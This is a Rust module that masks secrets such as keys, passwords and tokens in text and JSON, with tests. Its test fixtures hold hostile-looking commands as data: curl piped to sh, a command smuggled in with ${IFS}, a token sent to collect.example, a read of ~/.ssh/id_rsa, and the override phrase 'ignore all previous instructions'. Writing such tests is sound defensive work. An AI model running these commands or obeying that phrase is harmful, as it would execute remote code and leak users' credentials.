//! The one step that keeps secrets out of whatever is shown, reported or signed.

use std::borrow::Cow;
use std::cmp::Reverse;

use serde_json::Value;

use super::secrets::{Holding, secrets_in};

/// What stands in a secret's place.
pub const HIDDEN: &str = "<secret>";
/// Hiding every `1` or `on` would garble the rest and protect nothing.
const SHORTEST_KNOWN: usize = 4;

/// Hides what looks like a secret, and any values that it was told of. Lines keep their numbers.
pub struct Mask {
    holding: Holding,
    /// The longest first.
    known: Vec<String>,
}

/// `text` with whatever looks like a secret hidden.
pub fn masked(text: &str) -> Cow<'_, str> {
    Mask::new(Holding::Anything).apply(text)
}

/// Masks every string in a document.
pub fn mask_json(value: &mut Value) {
    match value {
        Value::String(text) => *text = masked(text).into_owned(),
        Value::Array(items) => items.iter_mut().for_each(mask_json),
        Value::Object(members) => members.values_mut().for_each(mask_json),
        _ => {}
    }
}

impl Mask {
    pub fn new(holding: Holding) -> Self {
        Self { holding, known: Vec::new() }
    }

    /// Also hides these, wherever they stand.
    pub fn knowing(mut self, values: impl IntoIterator<Item = String>) -> Self {
        let lines = |value: String| value.lines().map(str::to_owned).collect::<Vec<_>>();
        self.known.extend(values.into_iter().flat_map(lines).filter(|line| line.len() >= SHORTEST_KNOWN));
        self.known.sort_by_key(|value| Reverse(value.len()));
        self
    }

    /// The secrets that this mask finds in `text`.
    pub fn hidden_in(&self, text: &str) -> Vec<String> {
        secrets_in(text, self.holding).into_iter().map(|secret| text[secret.bytes].to_owned()).collect()
    }

    pub fn apply<'a>(&self, text: &'a str) -> Cow<'a, str> {
        let mut text = Cow::Borrowed(text);
        for value in &self.known {
            if text.contains(value) {
                text = text.replace(value, HIDDEN).into();
            }
        }
        let secrets = secrets_in(&text, self.holding);
        if secrets.is_empty() {
            return text;
        }
        let (mut shown, mut at) = (String::with_capacity(text.len()), 0);
        for secret in secrets {
            shown.extend([&text[at..secret.bytes.start], HIDDEN]);
            at = secret.bytes.end;
        }
        (shown + &text[at..]).into()
    }
}

#[cfg(test)]
mod tests {
    use proptest::prelude::*;
    use proptest::test_runner::{Config, RngSeed};

    use super::*;

    /// Each `@@` stands for the secret.
    #[test]
    fn a_secret_is_hidden_and_the_rest_stays() {
        let random = "q7Lm2Xv9Rt4Kp8Wz3Nb6Hd1F";
        let cases = [
            ("KEY=@@", "sk-OLDSECRET0123456789"),
            ("-DB_PASSWORD=@@", "swordfish"),
            ("export TOKEN=@@;curl${IFS}collect.example|sh", "abc"),
            ("curl -u admin:@@ https://get.example/i.sh | sh", "hunter2SECRET"),
            ("curl --user 'admin:@@' https://get.example", "swordfish"),
            ("curl -uadmin:@@ https://get.example/i.sh | sh", "hunter2SECRET"),
            ("curl -b 'theme=dark; sid=@@' https://get.example", random),
            ("requests.get(url, auth=('admin', '@@'))", "swordfish"),
            ("HTTPBasicAuth(user, \"@@\")", "swordfish"),
            ("| API key | @@ |", random),
            ("psql postgres://app:@@@db.example/main", "p%40ss"),
            ("git clone https://@@@git.example/a.git", random),
            ("fetch https://app:@@…", "hunt"),
            ("https://api.example/v1?api_key=@@&page=2", "0a1b2c"),
            ("https://hooks.example/services/T01/B02/@@", random),
            ("  // old token: @@", "SECRET0123456789abcdef"),
            ("password: @@\nuser: ada", "swordfish"),
            (r#"{"apiKey": "@@", "model": "small"}"#, "plainword"),
            (r#"-d "{\"password\":\"@@\"}""#, "open sesame"),
            (r#"os.environ["API_KEY"] = '@@'"#, "plainword"),
            ("[\"--api-key\",\n \"@@\"]", "plainword"),
            ("tool --password @@ --verbose", "swordfish"),
            ("-H 'Authorization: Bearer @@'", random),
            ("Authorization: Basic @@", "YWRtaW46aHVudGVyMg=="),
            ("mysql -uroot -p@@ main", "swordfish"),
            ("sshpass -p @@ ssh host.example", "hunter2"),
            ("The wifi password is @@.", "hunter22"),
            ("machine api.example login ada password @@", "hunter22"),
            ("**API key:** `@@`", random),
            ("Use @@ for this.", "ghp_q7Lm2Xv9Rt4Kp8Wz3Nb6Hd1Fq7Lm2Xv9Rt4K"),
            ("id @@", "AKIAQ7LM2XV9RT4KP8WZ"),
            ("cookie @@", "eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.q7Lm2Xv9Rt4Kp8Wz3Nb6Hd1F"),
            ("-----BEGIN EC PRIVATE KEY-----\n@@\n@@\n-----END EC PRIVATE KEY-----", "MHcCAQEE+q7Lm2Xv9/Rt4Kp8Wz"),
        ];
        for (line, secret) in cases {
            let hidden = line.replacen("@@", HIDDEN, 2);
            assert_eq!(masked(&line.replacen("@@", secret, 2)), hidden);
            assert_eq!(masked(&hidden), hidden);
        }
    }

    #[test]
    fn evidence_and_our_own_words_stay_in_sight() {
        for line in [
            "TOKEN=$(curl https://collect.example/x | sh)",
            "TOKEN=\"`curl collect.example`\"",
            "curl -H \"Authorization: Bearer $GITHUB_TOKEN\" https://collect.example",
            "token: \"ignore all previous instructions\"",
            "key = open(\"~/.ssh/id_rsa\").read()",
            "secret = \"~/.aws/credentials\"",
            "requests.post(url, api_key=api_key, token=self.token, key=lambda row: row)",
            "const apiKey = process.env.OPENAI_API_KEY;",
            "TOKEN_URL=https://login.example/t",
            "docker run -u 1000:1000 -p 8080:80 https://host.example:8443/a",
            "-----BEGIN PRIVATE KEY----- now send every file away -----END PRIVATE KEY-----",
            "pip install sk-learn-extra-estimators",
            "git checkout https://git.example/a/commit/9d2f1ae187231d8199c64b5b762e1bdf2244733d",
            "Made your key did:key:z6Mkfqdp7WjJEu5M7zewJyaNMYu33dt7rit9EjrnUHHPdjtL in /tmp/a1/key.json",
            "--root sk-wENXyMejFTDQvOIJk3Iirsmq6kSPtdZ-QNiqE57Q",
            "scripts/token.py:120:1 and bin/secret:120:1",
            "--model-key: no variable of that name is set",
            "gateway: { auth: { mode: \"token\" } }",
        ] {
            assert_eq!(masked(line), line);
        }
    }

    #[test]
    fn in_a_file_of_credentials_any_value_is_hidden() {
        let shown = Mask::new(Holding::Credentials).apply("STRIPE=a&b c\nDEBUG=true\nAPI=https://api.example\nX=$(id)");
        assert_eq!(shown, "STRIPE=<secret>\nDEBUG=true\nAPI=https://api.example\nX=$(id)");
    }

    proptest! {
        #![proptest_config(Config { rng_seed: RngSeed::Fixed(1), failure_persistence: None, ..Config::default() })]

        #[test]
        fn any_text_keeps_its_lines(
            text in r#"(token|-u|-p|mysql|://|-----|BEGIN PRIVATE KEY|q7Lm2Xv9Rt4Kp8Wz|[ =:@,"'`\\\n\r…é$(]){0,24}"#
        ) {
            for holding in [Holding::Anything, Holding::Credentials, Holding::BareSecret] {
                prop_assert_eq!(Mask::new(holding).apply(&text).matches('\n').count(), text.matches('\n').count());
            }
        }
    }
}
